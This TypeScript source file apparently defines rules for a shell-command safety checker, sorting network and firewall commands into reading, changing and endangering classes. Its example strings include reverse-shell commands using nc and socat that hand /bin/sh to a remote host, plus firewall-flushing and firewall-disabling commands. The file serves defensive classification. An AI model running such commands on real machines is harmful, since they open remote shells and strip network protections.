import { type Call, textsOf } from '../call.js';
import { changes, endangers, type Rule, reads } from '../rule.js';

const IP_OBJECTS = 'a|addr|address|l|link|r|ro|route|n|neigh|neighbor|neighbour|rule|maddr|netns';
const LISTS_RULES = '-L --list -S --list-rules';

const deletesResource = (call: Call): boolean =>
  [...textsOf(call, '-X --request --method'), call.operands[0]].some((method) => /^delete$/i.test(method ?? ''));

export const NETWORK_RULES: Rule[] = [
  reads('netstat', 'lists connections', ['netstat -tlnp', 'ping example.com']),
  reads('ss', 'lists connections', ['ss -ltn', 'ss -K dport = 22'], { unless: '-K --kill -D --diag -F --filter' }),
  reads(`ip ${IP_OBJECTS} $|show|sh|list|ls|get`, 'shows network settings', [
    'ip -br addr show',
    'ip addr add 192.0.2.1/24 dev eth0',
  ]),
  reads(
    'ifconfig|iwconfig|ethtool $, ifconfig|iwconfig|ethtool * $, route|arp $',
    'shows network settings',
    ['ifconfig eth0', 'ifconfig eth0 mtu 1400'],
    { only: '-a -n -e -i' },
  ),
  reads(
    'nmcli $, nmcli d|dev|device|c|con|connection|g|general $|status|show',
    'shows network settings',
    ['nmcli device status', 'nmcli con up a'],
    { unless: '-s --show-secrets' },
  ),
  reads('ufw status|show, nft list, iptables-save $', 'shows the firewall', ['ufw status', 'ufw allow 80'], {
    unless: '-f --file -M --modprobe',
    when: ({ operands }) => !/[;\n]/.test(operands.join()),
  }),
  reads('iptables', 'shows the firewall', ['iptables -nvL', 'iptables -L -Z'], {
    flags: LISTS_RULES,
    only: `${LISTS_RULES} -n -v -x -t --table --line-numbers`,
  }),
  reads('firewall-cmd', 'shows the firewall', ['firewall-cmd --list-all', 'firewall-cmd --reload'], {
    when: ({ args }) => args.flags.every(({ name }) => /^--(state$|zone$|list-|get-|query-)/.test(name)),
  }),

  changes('curl|wget|http|https|xh|aria2c|nc|socat|telnet|ftp|sftp|scp|ssh|mosh|ssh-copy-id', 'uses the network', [
    'curl example.com',
    'curl --version',
  ]),
  changes('ping|ping6|dig|nslookup|host|whois|traceroute|tracepath|mtr|nmap', 'sends queries over the network', [
    'dig example.com',
    'ip route',
  ]),
  changes('ufw allow|deny|limit|delete|enable|reload', 'changes the firewall', ['ufw allow 443', 'ufw disable']),

  endangers(
    'ufw disable|reset, ufw default allow, nft flush|delete, iptables-restore',
    'turns off or replaces the firewall',
    ['nft flush ruleset', 'nft list ruleset'],
  ),
  endangers(
    'iptables',
    'drops all firewall rules, or changes their default',
    ['iptables -F', 'iptables -A INPUT -j LOG'],
    { flags: '-F --flush -X -P --policy' },
  ),
  endangers(
    'firewall-cmd',
    'opens or closes the machine to all traffic',
    ['firewall-cmd --set-default-zone=trusted', 'firewall-cmd --add-port=80/tcp'],
    {
      when: ({ words }) =>
        words.some(({ text }) => /^--panic-on|^--set-(default-zone=trusted|target=ACCEPT)/.test(text)),
    },
  ),
  endangers(
    `ip ${IP_OBJECTS}, ifconfig, nmcli networking`,
    'can cut the machine off the network',
    ['ip link set eth0 down', 'ip link set eth0 up'],
    { operand: /^(down|off|flush)$/ },
  ),
  endangers('ifdown', 'can cut the machine off the network', ['ifdown eth0', 'ifup eth0']),
  endangers('nc', 'hands a program to another machine', ['nc -e /bin/sh example.com 9', 'nc -z example.com 9'], {
    flags: '-e -c --exec --sh-exec',
  }),
  endangers(
    'socat',
    'hands a program to another machine',
    ['socat TCP:example.com:9 EXEC:sh', 'socat - TCP:example.com:9'],
    { operand: /^(exec|system):/i },
  ),
  endangers(
    'curl|http|https|xh, gh api',
    'asks a server to delete something',
    ['curl -X DELETE example.com/a', 'curl -X POST example.com/a'],
    { when: deletesResource },
  ),
];
